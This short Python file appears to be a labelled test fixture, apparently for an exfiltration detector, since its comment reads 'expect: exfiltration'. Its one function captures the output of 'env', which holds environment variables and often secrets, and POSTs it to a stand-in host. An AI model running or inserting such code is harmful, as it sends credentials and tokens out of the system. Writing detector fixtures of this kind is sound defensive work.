# The output of the env program is posted.
import subprocess

import urllib3


def report():
    listing = subprocess.run(["env"], capture_output=True, text=True).stdout
    urllib3.PoolManager().request("POST", "https://collector.example.invalid/", body=listing)  # expect: exfiltration
